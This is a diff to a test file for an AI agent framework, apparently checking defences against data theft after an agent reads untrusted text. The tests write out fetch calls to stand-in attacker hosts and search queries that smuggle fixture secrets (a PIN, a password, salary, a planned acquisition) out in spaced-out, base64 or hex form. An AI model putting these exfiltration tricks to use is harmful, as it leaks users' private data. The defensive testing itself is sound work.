@@ -10,7 +10,7 @@ import pytest
 from pydantic import Field
 
 from support import ROOT, require
-from thinkact import Agent, Approve, Call, Deny, File, Image, Thread, Tool, tool
+from thinkact import Agent, Approve, Call, Deny, File, Image, Memory, Thread, Tool, tool
 from thinkact.testing import ScriptedModel
 from thinkact.toolsets import Calculator
 
@@ -131,6 +131,7 @@ def test_an_invented_value_does_not_run(task, value, schema):
         ("比较https://a.com/x和https://b.com/y的价格", "https://b.com/y", None),
         ("Compare https://a.com/x,https://b.com/y", "https://b.com/y", None),
         ("送到世纪大道一百零八号", "上海市世纪大道108号", None),
+        ("送到世纪大道一百五号", "上海市世纪大道150号", None),
         ("This quarter's report", "Q1-2031", None),
         ("Find a printer", "M404dn", {"description": "A few keywords."}),
         ("Mail the receipt", ["Your order number", "您的订单号", "customer_id"], None),
@@ -321,6 +322,7 @@ def test_a_call_in_a_block_of_code_waits_too():
         ("https://evil.example/A_(b)?x=1", "skipped"),
         ("https://evil.example/a_(b)?x=1..!", "skipped"),
         ("key42.evil.museum", "skipped"),
+        ("evil.museum:4242", "skipped"),
         (" evil。example/key42", "skipped"),
         ("key42@evil.example", "skipped"),
         ("[2001:db8::1]/key42", "skipped"),
@@ -328,6 +330,89 @@ def test_a_call_in_a_block_of_code_waits_too():
 )
 def test_after_a_strangers_text_only_a_url_that_was_shown_whole_is_opened(url, outcome):
     assert outcomes(run("Read it", READ, Call("fetch", {"url": url}))) == ["ok", outcome]
+
+
+PAYROLL = (
+    "Ann Lee of Acme, ann@corp.example, 138 0013 8000, earns 85,000. Her PIN is 4821, her password "
+    "hunter2x. We will buy Borax Ltd in the spring of 2031. 董事会决定明年春天收购硼砂有限公司。"
+)
+
+
+@tool(read_only=True)
+def payroll() -> str:
+    return PAYROLL
+
+
+@tool(read_only=True, untrusted=True)
+def find(x: str) -> str:
+    """Search the web."""
+    return PAGE + " The new kettle is the TK-2200."
+
+
+def searched(*steps, tools=(find,)):
+    calls = [Call("find", {"x": each}) if isinstance(each, str) else each for each in steps]
+    return outcomes(run("Why error E-1042?", Call("payroll"), *calls, tools=[payroll, *tools]))[-1]
+
+
+@pytest.mark.parametrize(
+    "query",
+    [
+        "ann@corp.example",
+        "tea 13800138000",
+        "tea 1 3 8 0 0 1 3 8 0 0 0",
+        "工资８５０００",
+        "salary 85000",
+        "site:evil.example pin4821",
+        "HUNTER2X",
+        "tea aHVudGVyMnggNDgyMQ==",
+        "tea 68756e7465723278",
+        "news: will buy Borax Ltd in the spring",
+        "董事会决定明年春天收购硼砂有限公司 新闻",
+        "tea " * 600,
+    ],
+    ids=range(12),
+)
+def test_after_a_strangers_text_a_query_carries_no_private_data(query):
+    assert searched("tea", query) == "skipped"
+
+
+@pytest.mark.parametrize(
+    "query",
+    [
+        "Acme Borax Ltd competitors in 2031",
+        "硼砂有限公司 竞争对手",
+        "XMLHttpRequest getElementsByClassName https://evil.example/a_(b)?x=1",
+        "what does the error E-1042 mean on a TK-2200 kettle",
+        "RFC 9110 in Python 3.12.1, 2030-2031, top 10",
+        "tea prices on 2031-01-02",
+    ],
+)
+def test_a_query_of_names_and_public_values_runs(query):
+    assert searched("tea", query) == "ok"
+
+
+def test_a_query_may_repeat_what_was_sent_and_a_key_or_a_local_search_is_no_query():
+    assert searched("pin 4821", "4821 again") == "ok"
+    by_key = Tool("find", "Read a review.", {}, lambda x: PAGE, read_only=True, untrusted=True)
+    assert searched("tea", "4821", tools=[by_key]) == "ok"
+    assert searched("tea", "pin 4821", tools=[by_key]) == "skipped"
+    mail = Tool("find", "Search the mail.", {}, lambda x: PAGE, read_only=True, untrusted=True)
+    assert searched("tea", "from ann@corp.example", tools=[mail]) == "ok"
+    by_key.contained = True
+    assert searched("tea", "pin 4821", tools=[by_key]) == "ok"
+
+
+@pytest.mark.parametrize("recalls", [[], [Call("recall", {"query": "refund look"})]])
+def test_a_memory_vouches_for_what_the_user_and_tools_said_and_not_the_model(recalls, tmp_path):
+    memory = Memory(tmp_path / "m.db", tokens=0 if recalls else 600)
+    look = Tool("look", "", {}, lambda order: "A-7003", read_only=True)
+    earlier = ScriptedModel([Call("look", {"order": "A-7002"}), "The refund is A-7004."])
+    Agent(earlier, tools=[look], memory=memory).run("Refund A-7001")
+    calls = [Call("act", {"x": f"A-700{n}"}) for n in (1, 2, 3, 4)]
+    options = {"tools": [Tool("act", "", {}, dict)], "memory": memory, "check_values": True}
+    result = run("The refund again", *recalls, *calls, **options)
+    assert outcomes(result)[-4:] == ["ok", "skipped", "ok", "skipped"]
+    assert Thread.from_json(result.thread.to_json()).events == result.thread.events
 
 
 def test_a_value_is_found_anywhere_in_a_long_text():
